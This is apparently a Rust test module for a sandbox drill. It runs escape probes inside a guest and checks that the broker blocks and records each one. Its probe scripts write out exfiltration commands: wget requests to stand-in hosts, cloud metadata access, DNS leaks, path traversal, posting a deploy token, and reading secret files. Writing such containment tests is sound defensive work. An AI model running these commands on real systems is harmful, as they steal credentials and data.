//! What the drill does inside a guest: each way out, each canary, and harmless work.

use std::thread;
use std::time::Duration;

use anyhow::Result;
use casemate_record::{BrokerEvent, Entry, Event, variant_name};

use crate::Drill;
use crate::sandbox::{Sandbox, time_of};
use crate::testbed::SECRET;

const LIMIT: [&str; 2] = ["--timeout", "5m"];
/// How long after its command an event may still come.
const LATE: Duration = Duration::from_secs(2);

/// It is stopped if no mock gets anything marked `leak-` or holding the secret, and the guest does
/// not print the secret.
pub(crate) struct Probe {
    path: &'static str,
    script: &'static str,
    /// The kind of each event that must follow, and some text in it. All but touches are denials.
    events: &'static [(&'static str, &'static str)],
}

const WAYS_OUT: [Probe; 10] = [
    Probe {
        path: "direct request",
        script: "wget -O- http://other.drill.test/leak-direct",
        events: &[("http.request", "/leak-direct")],
    },
    Probe {
        path: "bare address",
        script: "wget -O- http://192.0.2.10/leak-bare",
        events: &[("http.request", "/leak-bare")],
    },
    Probe {
        path: "redirect",
        script: "wget -O- http://mirror.drill.test/simple/moved",
        events: &[("http.request", "/leak-redirect")],
    },
    Probe {
        path: "DNS",
        script: "nslookup leak-name.exfil.test; timeout 2 nslookup leak-udp.exfil.test 192.0.2.10",
        events: &[("dns.query", "leak-name.exfil.test")],
    },
    Probe {
        path: "package mirror",
        script: "wget -O- --post-data=x http://mirror.drill.test/simple/leak-upload
            wget -O- http://mirror.drill.test/simple/%2e%2e/leak-climb",
        events: &[("http.request", "/leak-upload"), ("http.request", "/leak-climb")],
    },
    Probe {
        path: "metadata service",
        script: "wget -O- http://169.254.169.254/leak-metadata",
        events: &[("http.request", "/leak-metadata")],
    },
    Probe {
        path: "metadata by an allowed name",
        script: "wget -O- http://rebound.drill.test/leak-rebound",
        events: &[("net.connect", "rebound.drill.test")],
    },
    Probe {
        path: "mounted secrets",
        script: "cat /work/.env /work/link /work/../outside/key; grep -r secret- /work; env",
        events: &[("file.lookup", "/work/.env")],
    },
    Probe {
        path: "credential to the wrong host",
        script: "wget -O- --header \"Authorization: Bearer $KEY\" http://mirror.drill.test/simple/key",
        events: &[("credential.use", "mirror.drill.test")],
    },
    Probe {
        path: "raw vsock ports",
        script: "for port in 1 2 3 22 80 1024; do /tools/probe vsock $port && echo answered; done",
        events: &[
            ("broker.refuse", "no valid request"),
            ("broker.refuse", "port 3,"),
            ("broker.refuse", "port 80,"),
        ],
    },
];

pub(crate) const CANARIES: [Probe; 3] = [
    Probe {
        path: "canary credential",
        script: "wget -O- --post-data=\"$DEPLOY_TOKEN\" http://stranger.drill.test/leak-canary",
        events: &[("canary.touch", "\"body\"")],
    },
    Probe {
        path: "canary file",
        script: "cat /root/.deploy/key",
        events: &[("canary.touch", "\"file\"")],
    },
    Probe {
        path: "decoy host",
        script: "wget -O- http://vault.drill.test/leak-decoy",
        events: &[("canary.touch", "vault.drill.test")],
    },
];

const HARMLESS: &str = "set -e
    wget -qO /work/package http://mirror.drill.test/simple/package
    wget -qO- --header \"Authorization: Bearer $KEY\" --post-data=\"$(cat /work/notes)\" http://api.drill.test/
    mkdir /work/new; cp /work/package /work/new; mv /work/new /work/old; rm -r /work/old /work/package
    ls -lR /root /tools >/dev/null; env >/dev/null";

impl Drill<'_> {
    /// In a sandbox with no canaries, which then ends in good order.
    pub(crate) fn try_ways_out(&mut self) -> Result<()> {
        let mut sandbox = Sandbox::start(&self.testbed, "plain", &self.policy())?;
        if let Some(Event::RunStart { engine, .. }) =
            sandbox.events(&self.testbed)?.first().map(|entry| &entry.event)
        {
            self.report.engine = variant_name(engine);
        }
        self.work(&sandbox, "harmless work")?;
        WAYS_OUT.iter().try_for_each(|probe| self.probe(&sandbox, probe))?;
        sandbox.finish()?;
        let report = sandbox.report(&self.testbed)?;
        if report["claim"] != "held" && report["claim"] != "narrowed" {
            let alarm = format!("a run that was contained: {}", report["statement"]);
            self.report.false_alarms.push(alarm);
        }
        self.audit(&sandbox).map(drop)
    }

    pub(crate) fn work(&mut self, sandbox: &Sandbox, path: &'static str) -> Result<()> {
        let before = self.testbed.mocks.seen().len();
        let (succeeded, said, events) = sandbox.exec(&self.testbed, &LIMIT, HARMLESS)?;
        let alarms =
            events.iter().filter(|entry| entry.event.is_denied() || entry.event.is_alarm());
        self.report.false_alarms.extend(alarms.map(|entry| format!("{path}: {}", entry.json)));
        // This also shows that the mocks would see a leak.
        let has_arrived =
            self.testbed.mocks.seen()[before..].iter().any(|head| head.contains(SECRET));
        let problem =
            (!succeeded || !has_arrived).then(|| format!("it did not get done: {}", said.trim()));
        self.add(path, None, problem);
        Ok(())
    }

    pub(crate) fn probe(&mut self, sandbox: &Sandbox, probe: &Probe) -> Result<()> {
        let before = self.testbed.mocks.seen().len();
        let (_, said, mut events) = sandbox.exec(&self.testbed, &LIMIT, probe.script)?;
        let first = events.first().map(|entry| entry.seq);
        let seen = self.testbed.mocks.seen().split_off(before);
        let leak = seen.iter().find(|head| head.contains("leak-") || head.contains(SECRET));
        let mut problem =
            leak.map(|head| format!("a mock got {}", head.lines().next().unwrap_or_default()));
        if said.contains(SECRET) || said.lines().any(|line| line == "answered") {
            problem = Some("the guest got what it was after".into());
        }
        let mut noticed = Vec::new();
        for (kind, text) in probe.events {
            let is_it = |entry: &&Entry| {
                entry.kind == *kind && !entry.event.is_allowed() && entry.json.contains(text)
            };
            // The guest does not wait for all of them.
            if problem.is_none() && !events.iter().any(|event| is_it(&event)) {
                thread::sleep(LATE);
                events = sandbox.events(&self.testbed)?;
                events.retain(|entry| Some(entry.seq) >= first);
            }
            match events.iter().find(is_it) {
                Some(event) => noticed.extend(time_of(event)),
                None => {
                    let missed = format!("{}: no alarm by {kind} for {text}", probe.path);
                    self.report.events_missed.push(missed);
                    problem.get_or_insert("it raised no alarm".into());
                }
            }
        }
        let start = events.iter().find(|entry| matches!(entry.event, Event::ProcessStart { .. }));
        let start = start.and_then(time_of);
        let delay = noticed.into_iter().min().zip(start).map(|(at, start)| at - start);
        self.add(probe.path, delay, problem);
        Ok(())
    }

    /// Whether each request that the web server got is in the record as allowed.
    pub(crate) fn audit(&mut self, sandbox: &Sandbox) -> Result<bool> {
        let seen = self.testbed.mocks.seen();
        let events = sandbox.events(&self.testbed)?;
        let mut urls =
            Vec::from_iter(events.iter().filter_map(|Entry { event, .. }| match event {
                Event::Broker(BrokerEvent::HttpRequest { url, .. }) if event.is_allowed() => {
                    Some(url)
                }
                _ => None,
            }));
        let missed = &mut self.report.events_missed;
        let missed_before = missed.len();
        for head in &seen[sandbox.seen_before..] {
            let target = head.split(' ').nth(1).unwrap_or(head);
            match urls.iter().position(|url| url.ends_with(target)) {
                Some(at) => drop(urls.remove(at)),
                None => missed.push(format!("a mock got {target}, which is not in the record")),
            }
        }
        Ok(missed.len() == missed_before)
    }
}
